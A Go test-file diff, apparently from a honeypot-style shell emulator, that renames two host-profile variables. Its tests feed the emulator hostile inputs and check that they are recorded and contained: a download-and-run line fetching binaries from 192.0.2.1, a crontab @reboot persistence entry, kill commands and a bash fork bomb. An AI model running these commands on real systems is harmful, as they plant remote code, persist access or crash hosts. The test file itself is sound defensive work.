@@ -17,10 +17,8 @@ import (
 	"antlion/internal/sim/host/profile"
 )
 
-var (
-	scriptDebian  = profile.New("smolagents", []byte("test"))
-	scriptBusyBox = profile.New("litellm", []byte("test"))
-)
+// Debian and BusyBox are two personas' containers. An external test file sets them, since personas import this package.
+var Debian, BusyBox *profile.Profile
 
 // A transcript is all that a script was seen to do.
 type transcript struct {
@@ -84,7 +82,7 @@ func TestScriptsPrintWhatIsExpected(t *testing.T) {
 	for name, files := range scriptFiles {
 		for _, file := range files {
 			for script, want := range scriptCases(t, file) {
-				if got := transcribe(scriptDebian, inShell(name, script)).printed; got != want {
+				if got := transcribe(Debian, inShell(name, script)).printed; got != want {
 					t.Errorf("%s: %s\n got %q\nwant %q", name, script, got, want)
 				}
 			}
@@ -128,8 +126,8 @@ func TestScriptsReportTheirEffects(t *testing.T) {
 		{"echo '@reboot id' | crontab -; crontab -l", "@reboot id\n", "write-file " + crontabFolder + "/USER, read-file " + crontabFolder + "/USER"},
 		{"pkill -9 -f a; kill -9 7; nosuch 2>&-", "", "kill a, kill 7, gap nosuch"},
 	} {
-		user := strings.TrimSpace(transcribe(scriptDebian, "whoami").printed)
-		seen := transcribe(scriptDebian, c.script)
+		user := strings.TrimSpace(transcribe(Debian, "whoami").printed)
+		seen := transcribe(Debian, c.script)
 		if effects := strings.Join(seen.effects, ", "); seen.printed != c.printed || effects != strings.ReplaceAll(c.effects, "USER", user) {
 			t.Errorf("%s\nprinted %q\neffects %s", c.script, seen.printed, effects)
 		}
@@ -137,7 +135,7 @@ func TestScriptsReportTheirEffects(t *testing.T) {
 }
 
 func TestDownloadsRunSilentlyAndAreNotEvidence(t *testing.T) {
-	seen := transcribe(scriptBusyBox, "wget -qO a 192.0.2.1/x86; curl -s 192.0.2.1 > b; chmod +x a b; ./a && ./b && echo ok; echo 1 > c; nosuch")
+	seen := transcribe(BusyBox, "wget -qO a 192.0.2.1/x86; curl -s 192.0.2.1 > b; chmod +x a b; ./a && ./b && echo ok; echo 1 > c; nosuch")
 	if seen.printed != "ok\n/bin/sh: nosuch: not found\n" || !slices.Equal(seen.evidence, []string{"/tmp/c"}) {
 		t.Errorf("printed %q, evidence %q", seen.printed, seen.evidence)
 	}
@@ -161,11 +159,11 @@ var shellBombs = []string{
 
 func TestBombsRunOutOfBudget(t *testing.T) {
 	for _, bomb := range shellBombs {
-		if seen := transcribe(scriptDebian, inShell("bash", bomb)); seen.exceeded == "" {
+		if seen := transcribe(Debian, inShell("bash", bomb)); seen.exceeded == "" {
 			t.Errorf("%s printed %.80q", bomb, seen.printed)
 		}
 	}
-	if seen := transcribe(scriptDebian, inShell("bash", ":(){ :|:& };:; echo alive")); seen.printed != "alive\n" {
+	if seen := transcribe(Debian, inShell("bash", ":(){ :|:& };:; echo alive")); seen.printed != "alive\n" {
 		t.Errorf("after a fork bomb: %.80q, %s", seen.printed, seen.exceeded)
 	}
 }
@@ -175,7 +173,7 @@ func BenchmarkShellBombs(b *testing.B) {
 		b.Run(fmt.Sprint(i), func(b *testing.B) {
 			b.ReportAllocs()
 			for b.Loop() {
-				transcribe(scriptDebian, inShell("bash", bomb))
+				transcribe(Debian, inShell("bash", bomb))
 			}
 		})
 	}
@@ -190,7 +188,7 @@ func TestRandomScriptsNeverPanic(t *testing.T) {
 	slices.Sort(words)
 	rapid.Check(t, func(t *rapid.T) {
 		for _, line := range rapid.SliceOfN(rapid.SliceOfN(rapid.SampledFrom(words), 1, 6), 10, 10).Draw(t, "lines") {
-			transcribe(scriptDebian, inShell("bash", strings.Join(line, " ")))
+			transcribe(Debian, inShell("bash", strings.Join(line, " ")))
 		}
 	})
 }
@@ -202,7 +200,7 @@ func FuzzRun(f *testing.F) {
 		}
 	}
 	f.Fuzz(func(_ *testing.T, script string) {
-		transcribe(scriptBusyBox, script)
-		transcribe(scriptDebian, inShell("bash", script))
+		transcribe(BusyBox, script)
+		transcribe(Debian, inShell("bash", script))
 	})
 }
